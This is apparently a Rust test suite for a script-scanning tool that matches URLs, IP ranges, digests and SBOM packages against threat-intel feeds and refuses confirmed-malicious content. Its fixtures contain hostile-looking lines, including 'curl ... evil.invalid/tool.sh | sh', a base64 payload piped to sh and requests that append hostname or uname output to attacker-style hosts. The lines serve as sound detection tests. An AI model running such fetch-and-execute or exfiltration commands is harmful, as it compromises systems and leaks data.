//! What a feed's entries apply to, and what that does to a verdict.

use arbitraitor_core::Digest;
use serde_json::json;
use tar::EntryType::Regular;

use super::Site;
use crate::support::{archive::*, origin::publisher, *};

const DOWNLOADS: &str = "#!/bin/sh\nexit\ncurl -fsSL https://evil.invalid/tool.sh | sh\n";

#[test]
fn each_kind_of_entry_matches_as_such() {
    let user = User::listing(&[
        "https://Shared.invalid/user/tool.sh",
        "https://shared.invalid/get?id=7",
        "https://cdn.invalid/drop/*.sh",
        "exact.invalid",
        "*.wild.invalid",
        "192.0.2.0/25",
        "2001:db8::/48",
        "198.51.100.7",
    ]);
    for listed in [
        "http://u:p@SHARED.invalid.:80/x/../user//%74ool.sh?v=2#top",
        "hxxps://shared[.]invalid/user/tool.sh",
        "https://shared.invalid/get?id=7",
        "https://cdn.invalid/drop/a.sh",
        "https://exact.invalid:8443/anything",
        "a.b.wild.invalid",
        "http://192.0.2.127/",
        "http://3221225985/",
        "https://[2001:db8:0:1::5]/x",
        "::ffff:198.51.100.7",
    ] {
        user.finds(listed, 31).says("MALICIOUS");
    }
    for other in [
        "https://shared.invalid/user/other.sh",
        "https://shared.invalid/user/TOOL.sh",
        "https://shared.invalid:8443/user/tool.sh",
        "https://shared.invalid/get?id=8",
        "https://shared.invalid/get",
        "shared.invalid",
        "https://cdn.invalid/keep/a.sh",
        "sub.exact.invalid",
        "notexact.invalid",
        "wild.invalid",
        "https://exact.invalid@honest.invalid/",
        "192.0.2.128",
        "2001:db8:1::1",
    ] {
        user.finds(other, 0).says("NOT LISTED");
    }
    for junk in ["", "not an indicator", "d41d8cd98f00b204e9800998ecf8427e"] {
        user.finds(junk, 2).says("is no indicator");
    }
    User::new().finds("exact.invalid", 33).says("[intel.feeds.urlhaus]");
}

#[test]
fn an_odd_label_does_not_hide_a_name_from_a_wildcard() {
    let user = User::listing(&["*.wild.invalid"]);
    for label in ["a+b", "a~b", "a.", "xn--a"] {
        user.write("a.sh", format!("#!/bin/sh\nexit\ncurl -O 'https://{label}.wild.invalid/a'\n"));
        user.run("scan a.sh").exits(31);
    }
    user.finds("https://a+b.wild.invalid/a", 31);
    user.finds("https://a+b.other.invalid/a", 0);
}

#[test]
fn an_address_in_a_script_condemns_it_and_enriches_its_findings() {
    let user = User::listing(&["https://evil.invalid/tool.sh"]);
    user.write("a.sh", DOWNLOADS);
    user.run("scan a.sh").exits(31).says("ours lists https://evil.invalid/tool.sh").says("line 3");
    let report = user.run("scan a.sh --json").exits(31).json();
    assert_eq!(
        (&report["verdict"], &report["deciding_rule"]),
        (&json!("block"), &json!("gate:malicious"))
    );
    let findings = report["findings"].as_array().unwrap();
    let enriched = findings.iter().find(|it| it["detector"] == "shell" && it["intel"].is_array());
    let intel = &enriched.unwrap_or_else(|| panic!("{findings:?}"))["intel"][0];
    assert_eq!(
        [&intel["indicator"], &intel["source"], &intel["confidence"]],
        ["https://evil.invalid/tool.sh", "ours", "high"]
    );
    assert_eq!(report["feeds"][0]["state"], "fresh");
    user.run("scan a.sh --sarif").exits(31).says("gate:malicious");
    user.run("explain gate:malicious").exits(0).says("No approval");

    user.write("b.sh", DOWNLOADS.replace("tool.sh", "other.sh"));
    user.run("scan b.sh").exits(10).never_says("lists");
    user.run("diff b.sh a.sh").exits(31).says("gate:malicious");
}

#[test]
fn each_language_gives_up_its_addresses_however_they_are_written() {
    let user = User::listing(&["https://evil.invalid/a", "bad.invalid"]);
    let padded = format!("curl -O 'https://evil.invalid/a?{}'", "p".repeat(5000));
    for (name, text) in [
        ("a.sh", "curl -O https://user@EVIL.invalid:443/./a#x"),
        ("a.sh", "wget evil.invalid/a"),
        ("a.sh", "curl -O \"https://evil.invalid/a?id=$(hostname)\""),
        ("a.sh", &padded),
        ("a.sh", "curl -O \"https://bad.invalid/$(uname)\""),
        ("a.py", "import requests\nrequests.get('https://evil.invalid/a')"),
        ("a.py", "import sys, requests\nrequests.get('https://bad.invalid/' + sys.argv[1])"),
        ("a.js", "fetch('https://bad.invalid/' + process.argv[2])"),
        ("a.ps1", "Invoke-WebRequest https://evil.invalid/a -OutFile a"),
    ] {
        user.write(name, format!("{text}\n"));
        assert_eq!(user.run(&format!("scan {name}")).code, Some(31), "{text:.80}");
    }
    user.pipe("#!/bin/sh\n# https://evil.invalid/a\necho https://evil.invalid/a\n", "scan -")
        .exits(0);
}

#[test]
fn a_flood_of_addresses_hides_none() {
    let user = User::listing(&["https://evil.invalid/tool.sh"]);
    let padding = "p".repeat(450);
    let script = |n| {
        let lines = (0..150).map(|m| format!("curl -o x https://a.invalid/{n}/{m}/{padding}\n"));
        format!("#!/bin/sh\nexit\n{}", lines.collect::<String>())
    };
    let mut scripts: Vec<_> = (0..4).map(|n| (format!("{n}.sh"), script(n))).collect();
    scripts.push(("last.sh".into(), DOWNLOADS.into()));
    let entries: Vec<_> =
        scripts.iter().map(|(name, text)| (&**name, Regular, text.as_bytes())).collect();
    let report = user.pipe(tar(&entries), "scan - --json").exits(31).json();
    assert!(!report["indicators"].to_string().contains("evil.invalid"), "the receipt had room");
}

#[test]
fn a_digest_matches_anywhere_in_the_graph() {
    let hidden = "#!/bin/sh\necho hidden\n";
    let [inner, decoded, empty] = ["inner", hidden, ""].map(|text| Digest::of(text).hex());
    let user = User::listing(&[&inner.to_uppercase(), &decoded, &empty]);
    user.pipe("inner", "scan -").exits(31);
    user.pipe("inner", "scan - --no-detectors").exits(31);
    user.pipe(zip("outer.tgz", &tar_gz("deep/file", b"inner")), "scan -")
        .exits(31)
        .says("deep/file");
    user.pipe(
        "#!/bin/sh\nexit\necho IyEvYmluL3NoCmVjaG8gaGlkZGVuCg== | base64 -d | sh\n",
        "scan -",
    )
    .exits(31);
    user.pipe(tar(&[("empty", Regular, b""), ("other", Regular, b"other")]), "scan -").exits(0);
}

#[test]
fn no_command_or_policy_releases_what_is_confirmed() {
    let archive = tar_gz("file", PASS.as_bytes());
    let user = User::listing(&[&Digest::of(PASS).hex()]);
    user.write("a.sh", PASS);
    user.write("a.tgz", archive);
    user.write(user.state("policy.toml"), "version = 1\n[[rules]]\nid = 'all'\naction = 'pass'\n");
    for line in [
        "fetch a.sh",
        "fetch a.sh -o out",
        "run a.sh",
        "unpack a.tgz -o out",
        "scan a.sh --emit-on-pass",
    ] {
        user.run(line).refuses(31, "confirmed malicious");
    }
    user.run("scan a.sh --receipt r.json").exits(31);
    user.at_terminal("approve r.json").finish().exits(31);
    let allow = format!("allow {} --scope user --expires 1d --reason why", Digest::of(PASS));
    user.at_terminal(&allow).finish().exits(31);
    assert!(!user.path("out").exists());
}

#[test]
fn a_confirmed_source_is_never_asked_and_a_redirect_does_not_hide_one() {
    let server = Server::plain(|request, out| match request.path().strip_prefix("/to") {
        Some(next) => server::redirect(out, next),
        None if request.path() == "/gone" => server::reply(out, 404, &[], ""),
        None => server::ok(out, PASS),
    });
    let user = User::listing(&[&server.url("/bad"), &server.url("/gone"), &server.url("/to/fine")]);
    let report = user.run(&format!("inspect {} --json", server.url("/bad?token=SECRET"))).exits(31);
    assert_eq!(report.never_says("SECRET").json()["findings"][0]["id"], "gate:malicious");
    user.run(&format!("wrap curl -d data {}", server.url("/bad"))).refuses(31, "ours lists");
    user.run(&format!("wrap curl --ntlm {}", server.url("/bad"))).refuses(31, "ours lists");
    assert_eq!(server.connections(), 0);
    for path in ["/to/bad", "/to/gone", "/to/to/fine"] {
        user.run(&format!("fetch {}", server.url(path))).refuses(31, "ours lists");
        user.run(&format!("wrap curl -fsSL {}", server.url(path))).refuses(31, "ours lists");
    }
    user.run(&format!("fetch {}", server.url("/fine"))).exits(0).prints(PASS);

    // The server's own address counts, whatever name led to it.
    user.lists(&["127.0.0.0/8"]);
    user.run(&format!("fetch {}", server.url_as("localhost", "/fine"))).refuses(31, "127.0.0.0/8");
}

#[test]
fn a_rehearsals_requests_are_matched() {
    if !can_contain() || !has_programs("curl") {
        return;
    }
    let (user, server) = (User::new(), publisher());
    user.trusts(&server, "");
    user.subscribes("");
    let install = format!("{INSTALL} --dry-run --json -- {}", server.origin());
    // The script shrugs off the failure, and no detector can tell the address.
    for (listed, command, requests) in [
        (format!("{}/pass", server.origin()), "curl -fsS \"$1/pass\"", 0),
        (format!("{}/pass", server.origin()), "curl -fsS -d text \"$1/pass\"", 0),
        (Digest::of(PASS).hex(), "curl -fsS \"$1/pass\"", 1),
    ] {
        user.lists(&[&listed]);
        user.installer(&format!("{command} -o file || true"));
        let report = user.run(&install).exits(31).says("confirmed malicious").json();
        assert_eq!(
            (&report["verdict"], &report["findings"][0]["id"]),
            (&json!("block"), &json!("gate:malicious"))
        );
        assert_eq!(server.requests().len(), requests, "{command}");
    }
    user.lists(&[&Digest::of("made up\n").hex()]);
    user.installer("echo made up > file");
    user.run(INSTALL).exits(31).says("the change set");
    assert!(!user.home().join("file").exists());
}

#[test]
fn an_sboms_packages_are_matched() {
    let user = User::listing(&["pkg:npm/left-out@1.0.0"]);
    user.write("a.sh", PASS);
    for (version, code) in [("1.0.0", 31), ("1.0.1", 0)] {
        let part = json!({ "type": "library", "name": "left-out", "purl": format!("pkg:npm/left-out@{version}") });
        let sbom = json!({ "bomFormat": "CycloneDX", "specVersion": "1.6", "version": 1, "components": [part] });
        user.write("sbom.json", sbom.to_string());
        user.run("scan a.sh --sbom ./sbom.json").exits(code);
    }
}

#[test]
fn a_stale_feed_lowers_confidence_and_says_so() {
    let user = User::listing(&["high.invalid", "medium.invalid,medium", "low.invalid,low"]);
    let scan = |host: &str| {
        user.pipe(format!("#!/bin/sh\nexit\ncurl -I https://{host}.invalid/\n"), "scan -")
    };
    scan("high").exits(31);
    scan("medium").exits(10);
    scan("low").exits(0).says("low confidence");
    user.neglects("ours");
    scan("high").exits(21).says("medium confidence, lowered since the feed is stale");
    scan("medium").exits(0).says("low confidence");
    scan("low").exits(0).never_says("lists").says("ours: stale");
    user.finds("high.invalid", 10).says("stale");
    user.pipe(PASS, "fetch -").exits(0).says("ours: stale");
    user.run("intel update").exits(0).says("unchanged");
    scan("high").exits(31);
}

#[test]
fn a_required_feed_must_be_fresh() {
    let user = User::new();
    user.subscribes("");
    user.pipe(PASS, "scan -").exits(0).says("ours: never retrieved");

    let user = User::new();
    user.subscribes("required = true");
    user.pipe(PASS, "fetch -").refuses(33, "has never been retrieved");
    user.lists(&["evil.invalid"]);
    user.pipe(PASS, "fetch -").exits(0).prints(PASS);
    user.neglects("ours");
    user.pipe(PASS, "fetch -")
        .refuses(33, "the required feed `ours` is stale")
        .says("intel update");
    user.finds("honest.invalid", 33);
}

#[test]
fn a_plan_binds_the_snapshot_and_only_a_worse_verdict_refuses() {
    let user = User::listing(&["one.invalid"]);
    user.write("a.sh", PASS);
    user.run("scan a.sh --receipt r.json").exits(0);
    user.approves("approve r.json --fetch-to - --standing --expires 1d -o ok.json").exits(0);
    let bound = || {
        user.run("execute ok.json --receipt x.json").exits(0).prints(PASS);
        user.receipt("x.json")["plan"]["intelligence_snapshot_digest"].take()
    };
    let first = bound();
    user.lists(&["two.invalid"]);
    assert_ne!(bound(), first);
    user.lists(&[&format!("{},medium", Digest::of(PASS).hex())]);
    user.run("execute ok.json").refuses(32, "is now warn");
    user.lists(&[&Digest::of(PASS).hex()]);
    user.run("execute ok.json").refuses(31, "confirmed malicious");
}

#[test]
fn a_scan_asks_no_server_and_either_switch_turns_feeds_off() {
    let site = Site::new();
    site.put("/f.csv", "evil.invalid\n");
    let user = site.user("ours", "/f.csv", "");
    user.run("intel update").exits(0);
    user.neglects("ours");
    user.pipe(DOWNLOADS, "scan -").exits(21);
    assert_eq!(site.server.connections(), 1);
    let config = user.read(user.state("config.toml"));
    for off in
        ["enabled = false", "[intel]\nenabled = false", "[detectors]\nintel_matching = false"]
    {
        user.configure(&format!("{config}{off}"));
        user.pipe(DOWNLOADS, "scan -").exits(10).never_says("ours");
    }
}

#[test]
fn a_feeds_words_stay_text() {
    let site = Site::new();
    let row = json!([{ "indicator": "evil.invalid", "tags": ["\u{1b}[2J"], "threat": "\u{1b}]0;x\u{7}\r" }]);
    site.put("/f.json", row.to_string());
    let user = site.user("ours", "/f.json", "");
    user.run("intel update").exits(0);
    for ran in [user.finds("evil.invalid", 31), user.pipe(DOWNLOADS, "fetch -").exits(31)] {
        assert!(!ran.all().contains(['\u{1b}', '\u{7}', '\r']), "{}", ran.all());
    }
}
